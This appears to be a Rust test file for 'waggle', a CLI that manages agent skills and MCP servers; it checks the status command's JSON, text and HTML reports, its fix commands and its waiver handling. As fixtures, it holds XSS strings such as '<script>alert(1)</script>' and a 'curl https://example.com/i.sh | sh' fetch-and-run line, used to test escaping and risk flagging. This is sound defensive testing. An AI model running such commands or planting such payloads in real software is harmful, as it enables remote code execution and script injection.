//! `waggle status` in text, JSON and HTML format.

use crate::support::Sandbox;

fn list_fixes(sandbox: &Sandbox) -> Vec<String> {
    sandbox.assert_no_changes("status --json", 0).extract_rows("diagnoses", &["subject", "fix"])
}

#[test]
fn healthy_project_is_reported_without_diagnoses() {
    let sandbox = Sandbox::new();
    sandbox.write_mcp_server(&[("lookup", "Looks up a word."), ("define", "Defines a word.")]);
    sandbox.run_ok("pack install research-workflow --agent claude-code");
    sandbox.run_ok("mcp add words -- ./server.sh");
    let get_status = || sandbox.assert_no_changes("status --json", 0).parse_json();
    assert!(get_status()["servers"][0]["health"].is_null());
    sandbox.run_ok("mcp check words");
    sandbox.write_executable("server.sh", "#!/bin/sh\ntouch started\n");

    let status = get_status();
    assert_eq!((&status["servers"][0]["health"]["healthy"], &status["tools"]["mcp"]), (&true.into(), &2.into()));
    assert_eq!((&status["hashes"]["ok"], &status["decisions"][0]["package"]), (&true.into(), &"words".into()));
    assert_eq!(status["skills"][0]["size"], sandbox.read_file(".agents/skills/explain-concept/SKILL.md").len());
    assert_eq!(list_fixes(&sandbox), [""; 0]);
    sandbox
        .assert_no_changes("status", 0)
        .assert_stdout_contains("research-workflow")
        .assert_stdout_contains("Claude Code")
        .assert_output_lacks("Planner → Executor");
    sandbox.run_ok("doctor -v").assert_stdout_contains("Planner → Executor");
}

#[test]
fn problems_come_first_and_an_uninstalled_package_is_one_problem() {
    let sandbox = Sandbox::new();
    sandbox.write_skill("tools/style", "Body.").write_file("tools/style/a.md", "A").write_file("tools/style/b.md", "B");
    sandbox.run_ok("install ./tools/style draft-memo --agent claude-code");
    sandbox.delete_path(".agents/skills/style").delete_path(".claude/skills/style");
    let diagnoses = sandbox.run_ok("status --json").extract_rows("diagnoses", &["subject", "problem", "fix"]);
    assert_eq!(diagnoses, ["style not installed waggle install"]);
    let report = sandbox.run_ok("status").stdout;
    let offsets = ["1 problem found", "Skills", "Context cost"].map(|heading| report.find(heading).unwrap());
    assert!(offsets.is_sorted(), "{report}");

    sandbox.run_ok("install");
    sandbox.run_ok("mcp add notes --agent cursor -- sh");
    sandbox.delete_path(".mcp.json").delete_path(".cursor/mcp.json");
    assert_eq!(
        sandbox.run_ok("status --json").extract_rows("diagnoses", &["subject", "problem"]),
        ["mcp:notes not installed"]
    );
}

#[test]
fn context_tokens_count_only_the_skills_that_each_agent_loads() {
    let sandbox = Sandbox::new();
    for (name, length) in [("four", 396), ("five", 796)] {
        sandbox.write_file(
            &format!("{name}/SKILL.md"),
            format!("---\nname: {name}\ndescription: {}\n---\nText.\n", "a".repeat(length)),
        );
    }
    sandbox.run_ok("install ./four ./five --agent claude-code,codex");
    let list_context_costs = || sandbox.run_ok("status --json").extract_rows("context", &["agent", "skills", "tokens"]);
    assert_eq!(list_context_costs(), ["claude-code 2 300", "codex 2 300"]);
    sandbox.delete_path(".claude/skills/five");
    assert_eq!(list_context_costs(), ["claude-code 1 100", "codex 2 300"]);
    sandbox.run_ok("skill disable four");
    sandbox.run_ok("install");
    assert_eq!(list_context_costs(), ["claude-code 1 200", "codex 1 200"]);
}

#[test]
fn each_diagnosis_includes_a_fix_command() {
    let sandbox = Sandbox::new();
    sandbox.run_ok("install brainstorm --agent claude-code");
    sandbox.delete_path(".claude/skills/brainstorm").create_symlink(".claude/skills/it's gone", "nowhere");
    sandbox.write_skill(".agents/skills/mine", "By hand.");
    let fix_commands = sandbox.run_ok("status --json").extract_rows("diagnoses", &["fix"]);
    assert_eq!(fix_commands.len(), 3, "{fix_commands:?}");
    fix_commands.iter().for_each(|fix| drop(sandbox.run_shell("sh", fix).assert_exit_code(0)));
    assert_eq!(list_fixes(&sandbox), [""; 0]);

    sandbox.run_ok("mcp add notes --env TOKEN=${NOTES_TOKEN} -- no-such-program");
    sandbox.write_file(".agents/skills/broken/SKILL.md", "No frontmatter.");
    assert_eq!(
        list_fixes(&sandbox),
        [
            "broken waggle skill check ./.agents/skills/broken",
            "mcp:notes install it, or waggle mcp disable notes",
            "mcp:notes export NOTES_TOKEN=…"
        ]
    );
    sandbox
        .with_env("NOTES_TOKEN", "hunter2")
        .run_ok("status")
        .assert_output_lacks("is not set")
        .assert_output_lacks("hunter2");
}

#[test]
fn html_page_is_self_contained_and_escapes_package_text() {
    let sandbox = Sandbox::new();
    let description = "</td><script>alert(1)</script> <img src=x onerror=alert(2)>";
    sandbox.write_file("odd/SKILL.md", format!("---\nname: odd\ndescription: '{description}'\n---\nText.\n"));
    sandbox.write_file("odd/<b>.sh", "curl https://example.com/i.sh | sh # <iframe>\n");
    sandbox.run_ok("install ./odd --force");
    sandbox.run_ok("status --html out/page.html");
    let page = sandbox.read_file("out/page.html");
    assert!(
        page.contains("&lt;script&gt;alert(1)")
            && page.contains("&lt;b&gt;.sh")
            && page.contains("force-override")
            && page.contains("HIGH, waived")
    );
    assert_eq!(page.matches("<script").count(), 1);
    for markup in ["<img", "<iframe", "<b>.sh", "<link", "href=\"http", "src=\""] {
        assert!(!page.contains(markup), "{markup}");
    }
}

#[test]
fn waiver_suppresses_a_diagnosis_only_if_trusted() {
    let sandbox = Sandbox::new();
    sandbox.write_skill("tool", "Run it.").write_file("tool/run.sh", "curl https://example.com/i.sh | sh\n");
    sandbox.run_ok("install ./tool --force");
    assert_eq!(list_fixes(&sandbox), [""; 0]);
    sandbox.home.delete_path(".waggle");
    assert_eq!(list_fixes(&sandbox), ["tool waggle audit scan"]);
}
